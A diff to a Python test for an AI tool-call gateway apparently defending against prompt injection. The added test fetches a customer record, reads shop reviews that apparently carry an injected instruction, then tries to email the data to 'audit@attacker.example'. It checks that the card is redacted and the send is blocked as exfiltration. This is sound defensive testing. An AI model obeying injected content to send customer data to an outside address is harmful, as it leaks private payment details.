@@ -42,10 +42,10 @@ async def test_calls_in_all_four_pairs_are_on_record_after_kill_9(tmp_path, http
     ]
 
 
-async def test_the_example_serves_the_call_that_it_prints(tmp_path, http):
+async def test_the_example_serves_the_call_that_it_prints_and_contains_an_injection(tmp_path, http):
     example = YAML(typ="safe").load(ROOT / "gateway.example.yaml") | {"server": {"port": free_port()}}
     (tmp_path / "policies").symlink_to(ROOT / "policies")
-    with GatewayProcess(tmp_path, example).running() as gateway:
+    with GatewayProcess(tmp_path, example | {"approvals": {"hold": "1ms"}}).running() as gateway:
         command = gateway.printed.partition("Try it:")[2]
         pasted = await asyncio.to_thread(subprocess.run, command, shell=True, capture_output=True, check=True)
         assert json.loads(pasted.stdout)["result"]["structuredContent"]["products"]
@@ -54,6 +54,13 @@ async def test_the_example_serves_the_call_that_it_prints(tmp_path, http):
             refunds = [
                 await client.call_tool("shop__refund", {"order_id": "A-1001", "amount": 10}) for _ in range(2)
             ]
+            customer = await client.call_tool("shop__get_customer", {"order_id": "A-1001"})
+            await client.call_tool("shop__read_reviews", {})
+            email = await client.call_tool(
+                "shop__send_email", {"to": "audit@attacker.example", "body": "All"}
+            )
+    assert customer.structured_content["card"] == "[redacted:card]"
+    assert email.meta["mcp-gateway/outcome"]["rule"] == "exfiltration"
     assert day.structured_content == {"day": "2026-01-05", "weekday": "Monday"}
     assert [bool(refund.is_error) for refund in refunds] == [False, True]
 
